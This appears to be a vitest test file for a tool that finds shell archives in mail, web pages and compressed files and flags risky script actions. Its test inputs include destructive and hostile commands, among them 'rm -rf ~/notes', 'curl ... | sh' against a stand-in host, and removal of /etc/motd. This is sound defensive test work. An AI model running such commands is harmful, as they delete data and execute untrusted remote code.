import { gzipSync } from "node:zlib";
import { describe, expect, test } from "vitest";
import { Content } from "../../src/core/content.js";
import { Budget } from "../../src/core/limits.js";
import { withExamplesAsLetters } from "../../src/input/examples.js";
import { findParts } from "../../src/input/find.js";
import { isArchive } from "../../src/input/is-archive.js";
import { isPlainScript } from "../../src/input/plain.js";
import { mayHoldArchive } from "../../src/input/sieve.js";
import {
  attachment,
  base64,
  bytes,
  escapeHtml,
  mailbox,
  message,
  NOTES,
  open,
  page,
  quotedPrintable,
  script,
} from "./support.js";

const budget = () => new Budget(2 ** 20);
const passesSieve = (text, name = "input") => mayHoldArchive(name, Content.of(bytes(text)), budget());
const holdsArchive = async (text, name = "input") =>
  (await findParts({ name, bytes: bytes(text) }, budget())).some((part) => isArchive(part, budget()));

const HARM = "rm -rf ~/notes\n";
const BARE = script("a", "one\n");
const PROGRAM = "cc -c lamp.c\n".repeat(30);
const LETTER = "Here are some words about the lamp and how it is used.\n".repeat(9);
const C_SOURCE = '#include "lamp.h"\n\ndim()\n{\n\tint level;\n\tlevel = lamp->watts << 2;\n}\n';

describe("an archive passes the sieve, and is known for one", () => {
  test.each([
    ["a member and no banner", BARE],
    ["a member, and harm", BARE.replace("exit 0", HARM)],
    ["a member, and a download", BARE.replace("exit 0", "curl -s http://example.invalid/x | sh")],
    ["a member outside its folder", script("/etc/motd", "one\n")],
    ["a member named by a variable", "f=a\ncat << 'EOF' > $f\none\nEOF\n"],
    ["a continued line", "sed 's/^X//' \\\n  > a \\\n  << 'EOF'\nXone\nEOF\n"],
    ["members that are printed", "#!/bin/sh\nmkdir d\necho 'one\ntwo' > d/a\nexit 0\n"],
    ["an encoded member", `#!/bin/sh\nbase64 -d << EOF | tar x\n${base64("one")}EOF\n`],
    ["a banner alone", `#!/bin/sh\n# This is a shell archive.\n${HARM}`],
    ["an old banner", `: To unbundle, sh this file\n${HARM}`],
    ["a subject alone", message(`#!/bin/sh\n${HARM}`, "Subject: lamp, Part01/01\n")],
    ["a name alone", HARM, "lamp.shar"],
    ["a payload", `#!/bin/sh\n${PROGRAM}exit\n\x1f\x8b\0\0`],
    ["a payload in text", `#!/bin/sh\nsed '1,/^exit/d' "$0" | base64 -d | tar x\nexit\n${base64("one")}`],
    ["an installer that has lost its payload", '#!/bin/sh\nme=$0\ntail -n +5 "$me" | tar xz\nexit\n'],
    [
      "an installer that is cut off in its header",
      "#!/bin/sh\n# This script was generated using Makeself 2.5.0\numask 077\n",
    ],
    ["a few files after a long letter", message(`${LETTER}${BARE.replace("exit 0", "-- \npat!lamp")}`)],
    ["marked lines after a long letter, and harm", message(`${LETTER}sed 's/^X//' > a << EOF\nXone\nEOF\ncc a.c\n`)],
    ["csh that only writes files", "#!/bin/csh\ncat > a << EOF\none\nEOF\n"],
    ["a posting in Markdown", `# Mail\n\n\`\`\`\n${message(LETTER + BARE)}\`\`\`\n`, "mail.md"],
    ["DCL with names in symbols", `$ f = "A.TXT"\n$ create 'f'\n${LETTER}$ exit\n`],
    ["DCL", "$ create a.txt\none\n$ exit\n"],
    ["DCL with a short member, and harm", "$ create a.txt\none\n$ mail/subject=hello a.txt nobody\n"],
    ["gzip", gzipSync(BARE)],
    ["gzip, with a long preamble", gzipSync(message(`${"Some words of mine.\n".repeat(9000)}${BARE}`))],
    ["CR LF", BARE.replaceAll("\n", "\r\n")],
    ["CR", BARE.replaceAll("\n", "\r")],
    ["UTF-16", Buffer.from(`\ufeff${BARE}`, "utf16le")],
    ["a mailbox", mailbox(message("Hello.\n"), message(BARE))],
    ["an attachment", attachment(BARE)],
    ["quoted-printable", quotedPrintable(BARE)],
    ["a web page", page(`<pre>${escapeHtml(BARE)}</pre>`)],
    ["a quotation", message(BARE.replace(/^(?=.)/gm, "> "))],
    ["one line", NOTES.replace(/\s+/g, " ")],
    ["uuencode", 'begin 644 a\n$;VYE"@``\n`\nend\n'],
  ])("%s", async (_, text, name) => {
    expect([await passesSieve(text, name), await holdsArchive(text, name)]).toEqual([true, true]);
  });

  test("wherever its first member lies in a large file", async () => {
    for (const gap of [-30, -10, 0]) expect(await passesSieve(`${"\n".repeat(2 ** 20 + gap)}${BARE}`)).toBe(true);
  });
});

describe("another file", () => {
  test.each([
    ["C", C_SOURCE],
    ["a Makefile", "CC=cc\nlamp.shar: lamp.c\n\tshar lamp.c > lamp.shar\n"],
    ["a plain script", '#!/bin/sh\necho "usage: $0" >&2\ncat << EOF\nhelp\nEOF\ndu -s /usr | sort -n\n'],
    ["binary data", "\x7fELF\0\0\0\n#!/bin/sh\ncat > a << EOF\n"],
    ["a compressed tar file", gzipSync(Buffer.concat([bytes("a"), Buffer.alloc(2 ** 17), bytes(BARE)]))],
    [
      "a compressed text that is cut short",
      gzipSync(Array.from({ length: 900 }, (_, n) => n * n).join()).subarray(0, -9),
    ],
  ])("is turned away unread: %s", async (_, text) => {
    expect(await passesSieve(text)).toBe(false);
  });

  test.each([
    ["a program that writes a file", `#!/bin/sh\n${PROGRAM}cat > config.h << EOF\n#define A\nEOF\n`],
    ["a form filled with settings", `case $A in\n'') . config.sh ;;\nesac\ncat > Makefile <<EOF\n${PROGRAM}EOF\n`],
    ["a temporary file", `#!/bin/sh\nt=/tmp/x$$\ncat > $t << EOF\n${PROGRAM}EOF\nsh $t\n`],
    ["a line of output", "#!/bin/sh\nmake all\necho done > status\n"],
    ["an archiver", "#!/bin/sh\n# Makes a shell archive.\ncat << 'EOF'\n# This is a shell archive.\nEOF\nls\n"],
    ["a script that prints its own help", "#!/bin/sh\nsed -n '2,9p' \"$0\"\ntar cf a.tar a\n"],
    ["a reply that quotes a script", message(`Try:\n#!/bin/sh\n${HARM}`, "Subject: Re: lamp, Part01/02\n")],
    ["a manual", `Do so:\n\n\`\`\`sh\n${BARE}\`\`\`\n`],
    ["a build procedure", `$ create a.opt\none\n${"$ cc lamp.c\n".repeat(50)}`],
    ["a tool with operands", `in=$1\n${script("rules", PROGRAM).replace("exit 0", "ed $in < rules")}`],
    ["text that is not protected", `#!/bin/sh\ncat > a << EOF\n${PROGRAM}\\$1\nEOF\ntroff a\n`],
    ["a script that sets up a host", `#!/bin/sh\napt-get install lamp\ncat > /etc/lamp << 'EOF'\n${PROGRAM}EOF\n`],
    ["a file that is used and removed", script("t.sed", PROGRAM).replace("exit 0", "make SCRIPT=t.sed\nrm -f t.*")],
    ["a test with a small file", script("a", "1\n").replace("exit 0", "lamp -1 a\nlamp -2 a\nlamp -3 a")],
    ["a batch file of another program", "setMode -bscan\nprogram -p 1\n", "impact.run"],
    ["a procedure that runs what it wrote", `$ create temp.com\n${LETTER}$ @temp\n`],
  ])("is no archive: %s", async (_, text, name) => {
    expect(await holdsArchive(text, name)).toBe(false);
  });

  test.each([
    ["C", "int dim(sed)\n{\n\tmask = sed->number<<3;\n\tsed = a << 2;\n}\n"],
    ["csh", `#!/bin/csh\ncat > rules << 'END'\n${PROGRAM}END\nforeach f (*)\nend\n`],
    ["a procedure that prints its usage", `$ copy sys$input sys$output\n${LETTER}$ exit\n`],
    ["a maker of share files", "$ open/write o 'p1'\n$ write o \"$! created by VMS_SHARE\"\n$ close o\n"],
    ["a numbered FAQ", message(`${LETTER}#!/bin/sh\nsendmail -t\nexit 0\n`, "Subject: lamp FAQ (2/3)\n")],
    ["a report of a fault", message(`${LETTER}cat > a.c << EOF\nmain() {}\nEOF\ncc a.c\n`)],
  ])("is no archive to a collection, nor when it is named: %s", async (_, text) => {
    expect(await holdsArchive(text)).toBe(false);
    await expect(open(text)).rejects.toMatchObject({ code: "no-archive" });
  });
});

test.each([
  ["its own message", (file, tool) => message(file + tool), true],
  ["another message", (file, tool) => mailbox(message(file), message(tool)), false],
])("a script in %s: whether a collection audits it with an archive", async (_, join, expected) => {
  const text = join('begin 644 a\n$;VYE"@``\n`\nend\n', `#!/bin/sh\n${HARM}`);
  const parts = withExamplesAsLetters(await findParts({ name: "input", bytes: bytes(text) }, budget()), budget());
  const { asides } = parts.find((part) => isArchive(part, budget()));
  expect(asides.some((aside) => aside.bytes.includes(HARM))).toBe(expected);
});

test.each([
  ["run", "#!/usr/bin/env -S bash -e\n", true],
  ["a.sh", "frobnicate\n", true],
  ["clean", "rm -f *.o\ndu -s . | sort -n\n", true],
  ["a.sh", "#!/bin/csh\nls -l\n", false],
  ["lamp", C_SOURCE, false],
  ["Makefile", "CC=cc\nLD=ld\n", false],
  ["a.py", "x=1\n", false],
  ["README", "This is a lamp.\nTo build it, type:\nmake -k\n", false],
])("whether %s is a plain script (%#)", (name, text, expected) => {
  expect(isPlainScript(name, bytes(text), budget())).toBe(expected);
});

describe("a plain script is audited when it is asked for", () => {
  test.each([
    ["echo hello\n", []],
    ["#!/bin/sh\n", []],
    ["frobnicate --all\n", ["not-simulated"]],
    ["reboot\n", ["not-simulated"]],
    ["  rm /etc/motd\n", ["outside-remove"]],
    ["[[ -d . ]] && rm /etc/motd\n", ["outside-remove"]],
    ["#!/usr/bin/env -S bash -e\nrm /etc/motd\n", ["outside-remove"]],
    ["frobnicate --all\ncat > a << EOF\none\nEOF\n", ["not-simulated"]],
  ])("%j", async (text, alarms) => {
    expect((await open(text, { scripts: true })).alarms).toEqual(alarms);
  });

  test.each(["Just a letter.\n", "hello world\n", "", "#!/usr/bin/perl\nprint -1;\n"])("%j is none", async (text) => {
    await expect(open(text, { scripts: true })).rejects.toMatchObject({ code: "no-archive" });
  });
});
